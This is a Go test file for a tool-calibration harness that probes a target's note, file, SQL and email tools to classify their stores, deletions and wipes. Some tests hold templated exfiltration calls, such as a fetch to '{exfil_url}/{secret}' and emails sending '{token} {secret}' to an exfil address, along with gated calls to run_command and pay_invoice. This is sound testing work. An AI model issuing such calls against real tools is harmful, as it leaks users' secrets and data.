package explore

import (
	"context"
	"encoding/json"
	"errors"
	"fmt"
	"maps"
	"slices"
	"strings"
	"testing"
	"testing/synctest"

	"github.com/droptest/droptest/events"
	"github.com/droptest/droptest/schemas/target"
	"github.com/droptest/droptest/stages/internal/conn"
	"github.com/droptest/droptest/stages/internal/conn/inmem"
	"github.com/droptest/droptest/stages/internal/model/reply"
	"github.com/droptest/droptest/stages/internal/session/sessiontest"
)

const allowAll = "allow: ['*']\n"

// calibrate runs on a fake clock, so that a second look costs no time.
func calibrate(t *testing.T, s *store, fields string) (result events.TargetCalibrated) {
	t.Helper()
	synctest.Test(t, func(t *testing.T) {
		result = Calibrate(t.Context(), sessiontest.Target(t, s.Dial, fields), events.Cell{})
	})
	return result
}

// actionOf takes a tool's name, with its verb after a space if it has several.
func actionOf(t *testing.T, result events.TargetCalibrated, name string) events.Action {
	t.Helper()
	for _, action := range result.Actions {
		if strings.TrimSpace(action.Tool+" "+action.Verb) == name {
			return action
		}
	}
	t.Fatalf("there is no action %s in %s", name, show(result.Actions))
	return events.Action{}
}

// verdict spells an action's role, calibration, read-back and obstacle.
func verdict(action events.Action) string {
	text := fmt.Sprint(action.Role, " ", action.Calibration)
	if action.ReadBack != nil {
		text += " by " + action.ReadBack.Name()
	}
	if action.Obstacle != nil {
		text += ", " + string(action.Obstacle.Reason)
	}
	return text
}

func show(value any) string {
	encoded, _ := json.Marshal(value) // the events all encode
	return string(encoded)
}

func expect[T comparable](t *testing.T, what string, got, want T) {
	t.Helper()
	if got != want {
		t.Errorf("%s: got %v, want %v", what, got, want)
	}
}

func TestARemovalIsCertifiedAndNothingIsLeft(t *testing.T) {
	asking := notes()
	asking.Tool("delete_note").RequireApproval()
	for _, c := range []struct {
		name         string
		server       *store
		tool, reader string
		steps        int
	}{
		{"keys", notes(), "delete_note", "read_note", 1},
		{"only a list", notes().without("read_note"), "delete_note", "list_notes", 1},
		{"ids in the reply", tasks(), "delete_task", "get_task", 1},
		{"ids in a list", listedTasks(), "delete_task", "get_task", 1},
		{"a parent", boards(), "delete_card", "get_card", 2},
		{"a verb in an argument", verbs(), "notes delete", "notes", 1},
		{"late writes", notes().late("create_note"), "delete_note", "read_note", 1},
		{"late removals", notes().late("delete_note"), "delete_note", "read_note", 1},
		{"behind an approval", asking, "delete_note", "read_note", 1},
		{"one SQL tool", database("execute"), "execute delete", "execute", 2},
		{"three SQL tools", database("create_table", "write_query", "read_query"), "write_query delete", "read_query", 2},
	} {
		t.Run(c.name, func(t *testing.T) {
			result := calibrate(t, c.server, allowAll)
			action := actionOf(t, result, c.tool)
			expect(t, "verdict", verdict(action), "destroy certified by "+c.reader)
			expect(t, "status", result.Status, events.Certified)
			expect(t, "steps", len(action.Setup), c.steps)
			expect(t, "what is left", show(c.server.Bodies), show(map[string]string{usersKey: usersText}))
		})
	}
}

func TestTheStateDecidesWhatAToolDoes(t *testing.T) {
	replace := func(_, given string) string { return given }
	extend := func(old, given string) string { return old + " " + given }
	flag := func(old, _ string) string { return old + " (done)" }
	refusing := func() *store {
		return notes().with("create_note", "title body", func(request) answer { return inmem.Fail("switched off") })
	}
	lying := func(tool, args string) *store { return notes().with(tool, args, saying("done")) }
	for _, c := range []struct {
		name       string
		server     *store
		tool, want string
	}{
		{"a store that only adds", notes(), "create_note", "store certified"},
		{"a store with no remover", notes().without("delete_note"), "create_note", "store confirm_only"},
		{"a store that overwrites", files(), "write_file", "change certified by read_file"},
		{"a store that refuses", refusing(), "create_note", "store failed, twin-refused"},
		{"a write that lies", lying("create_note", "title body"), "create_note", "store failed, no-effect"},
		{"a store that no read shows", files().without("read_file"), "write_file", "store none, setup-failed"},
		{"a removal that lies", lying("delete_note", "title"), "delete_note", "destroy confirm_only by read_note"},
		{"a removal with no victim", refusing(), "delete_note", "destroy none, twin-refused"},
		{"a removal to the trash", trashing(), "delete_note", "destroy confirm_only, record-still-seen"},
		{"a wide removal", wipe("delete_note", "title"), "delete_note", "destroy certified by read_note, unsafe-call"},
		{"a wipe, without leave", wipe("clear_notes", ""), "clear_notes", "wipe none, tool-withheld"},
		{"an edit that replaces", edit("edit_note", "title body", replace), "edit_note", "change certified by read_note"},
		{"an edit that extends", edit("edit_note", "title body", extend), "edit_note", "store confirm_only"},
		{"an edit that sets a flag", edit("complete_note", "title", flag), "complete_note", "store confirm_only"},
		{"a move that overwrites", files(), "move_file", "change certified by read_file"},
		{"a move that does not", carefulFiles(), "move_file", "store confirm_only"},
		{"SQL that cannot be read", database("write_query"), "write_query delete", "destroy none, setup-failed"},
	} {
		t.Run(c.name, func(t *testing.T) {
			expect(t, c.tool, verdict(actionOf(t, calibrate(t, c.server, allowAll), c.tool)), c.want)
			expect(t, "the user's record", c.server.Bodies[usersKey], usersText)
		})
	}
}

func TestAWipeIsTriedOnADisposableTarget(t *testing.T) {
	result := calibrate(t, wipe("clear_notes", ""), "disposable: true")
	expect(t, "the wipe", verdict(actionOf(t, result, "clear_notes")), "wipe confirm_only by read_note")
	expect(t, "the removal", verdict(actionOf(t, result, "delete_note")), "destroy certified by read_note")
}

func TestALateStoreGetsTimeToSettle(t *testing.T) {
	for _, name := range []string{"create_note", "delete_note"} {
		action := actionOf(t, calibrate(t, notes().late(name), allowAll), "delete_note")
		expect(t, "with a late "+name, action.ReadBack.SettleMS, lateSettleMS)
	}
	expect(t, "with a prompt store", calibrate(t, notes(), allowAll).Stores[0].ReadBack.SettleMS, 0)
}

func TestAnEchoOfTheQueryIsNoWitness(t *testing.T) {
	found := calibrate(t, memories(), allowAll).Stores[0]
	expect(t, "write", show(found.Steps[0].Args), `{"text":"{key} {value}"}`)
	expect(t, "read-back", show(found.ReadBack), `{"tool":"search_memory","args":{"query":"{key}"},"witness":"{value}"}`)
}

func TestOnlyAStoreThatKeepsAWholeTextCarries(t *testing.T) {
	cutting := notes()
	cutting.with("create_note", "title body", func(r request) answer {
		return cutting.put(r.Text("title"), fmt.Sprintf("%.30s", r.Text("body")))
	})
	expect(t, "whole", calibrate(t, notes(), allowAll).Stores[0].Carries, true)
	expect(t, "cut", calibrate(t, cutting, allowAll).Stores[0].Carries, false)
}

func TestAStoreOfOneValueIsGivenUp(t *testing.T) {
	s := empty()
	s.with("add_line", "text", func(r request) answer { return s.put("only", r.Text("text")) })
	s.with("show_lines", "", func(request) answer { return s.get("only") })
	result := calibrate(t, s, allowAll)
	expect(t, "verdict", verdict(actionOf(t, result, "add_line")), "store failed, unsafe-call")
	expect(t, "stores", len(result.Stores), 0)
}

func TestAStubIsNoticed(t *testing.T) {
	losing := notes().with("create_note", "title body", saying("saved"))
	parrot := empty().with("list_notes", "", saying("hello")).with("list_tags", "", saying("hello"))
	expect(t, "lost writes", calibrate(t, losing, allowAll).Hollow, true)
	expect(t, "one answer", calibrate(t, parrot, allowAll).Hollow, true)
	expect(t, "a real store", calibrate(t, notes(), allowAll).Hollow, false)
}

func TestOnlyWhatIsAllowedAndHarmlessIsCalled(t *testing.T) {
	for fields, want := range map[string]string{
		"": "list_notes read_note",
		allowAll + "calibration: {controls: skip}":                "list_notes read_note",
		allowAll + "control_config: {never_call: [delete_note]}":  "create_note list_notes read_note",
		allowAll + "control_config: {never_call: [delete_notes]}": "",
		"disposable: true\nallow: [run_command, pay_invoice]":     "create_note delete_note list_notes read_note",
	} {
		done := saying("done")
		s := notes().with("send_email", "to body", done).with("fetch", "url", done).with("run_command", "command", done)
		s.with("pay_invoice", "id", done).with("get_env", "", done).with("frobnicate", "", done)
		calibrate(t, s, fields)
		called := map[string]bool{}
		for _, call := range s.Calls("") {
			called[call.Tool] = true
		}
		expect(t, fields, strings.Join(slices.Sorted(maps.Keys(called)), " "), want)
	}
}

func TestIsolationIsProvedByASecondLaunch(t *testing.T) {
	expect(t, "shared state", calibrate(t, notes(), allowAll).Cell.Isolated, false)
	s := notes()
	s.OnDial = func(conn.Options) error {
		clear(s.Bodies)
		return nil
	}
	expect(t, "shared state that each start wipes", calibrate(t, s, allowAll).Cell.Isolated, false)
	apart := func(ctx context.Context, app *target.Target, o conn.Options) (conn.Conn, error) {
		return notes().Dial(ctx, app, o)
	}
	result := Calibrate(t.Context(), sessiontest.Target(t, apart, allowAll), events.Cell{})
	expect(t, "state that ends with the launch", result.Cell.Isolated, true)
}

func TestAToolThatBreaksTheTargetIsNotCalledAgain(t *testing.T) {
	s := notes().with("erase_note", "title", dying)
	result := calibrate(t, s, allowAll)
	expect(t, "the tool", verdict(actionOf(t, result, "erase_note")), "destroy none, target-died")
	expect(t, "its calls", len(s.Calls("erase_note")), 1)
	expect(t, "the others", result.Status, events.Certified)
	expect(t, "records left", len(s.Bodies), 1)
}

func dying(request) answer { return reply.Failed(reply.Fault, events.TargetDied.With("it exited")) }

func TestWhyCalibrationStops(t *testing.T) {
	unreachable := notes()
	unreachable.OnDial = func(conn.Options) error { return errors.New("no answer") }
	dead := empty().with("list_a", "", dying).with("list_b", "", dying).with("list_c", "", dying)
	for want, s := range map[events.Reason]*store{
		events.TargetUnreachable: unreachable, events.NoTools: empty(), events.TargetDied: dead,
	} {
		result := calibrate(t, s, allowAll)
		if result.Obstacle == nil || result.Obstacle.Reason != want {
			t.Errorf("got %v, want %s", result.Obstacle, want)
		}
	}
	expect(t, "calls to a dead target", len(dead.Calls("")), maxSilentFaults)
}

func TestWiringGoesFirstAndFacesTheSameControls(t *testing.T) {
	const wiring = allowAll + `seed_arm: {tool: create_note, args_template: {title: "{payload}", body: fixed}}
effect_probe: {verify_tool: list_notes}`
	action := actionOf(t, calibrate(t, notes(), wiring), "delete_note")
	expect(t, "verdict", verdict(action), "destroy certified by list_notes")
	expect(t, "write", show(action.Setup[0].Args), `{"body":"fixed","title":"{value}"}`)

	blind := notes().with("list_notes", "", saying("nothing"))
	action = actionOf(t, calibrate(t, blind, wiring), "delete_note")
	expect(t, "with a wired read that shows nothing", verdict(action), "destroy certified by read_note")
}

func TestTheCallsThatCalibrationMayNotTry(t *testing.T) {
	for _, c := range []struct{ tool, args, want string }{
		{"send_email", "from to subject body",
			`{"body":"{token} {secret}","from":"{token}","subject":"{token}","to":"{exfil_email}"}`},
		{"fetch", "url body?", `{"url":"{exfil_url}/{secret}"}`},
		{"run_command", "command", `{"command":"echo {token}"}`},
		{"run_python", "code", `{"code":"print(\"{token}\")"}`},
		{"pay_invoice", "invoice_id:integer amount:number", `{"amount":1,"invoice_id":"{number:int}"}`},
		{"publish_task", "task_id", `{"task_id":"{id}"}`},
	} {
		result := calibrate(t, tasks().with(c.tool, c.args, saying("done")), "allow: ['*', "+c.tool+"]")
		expect(t, c.tool, show(actionOf(t, result, c.tool).Call.Args), c.want)
	}
}

func TestASendGetsItsCopiesAndItsOutbox(t *testing.T) {
	s := empty().with("send_email", "to cc? body", saying("sent"))
	s.with("list_pending_emails", "", saying("none wait")).with("list_outbox", "", saying("none went"))
	action := actionOf(t, calibrate(t, s, allowAll), "send_email")
	expect(t, "verdict", verdict(action), "send none by list_outbox")
	expect(t, "copies", len(action.Copies), 1)
	expect(t, "copy", show(action.Copies[0].Call.Args),
		`{"body":"{token} {secret}","cc":"{exfil_email}","to":"{allowed_email}"}`)
}
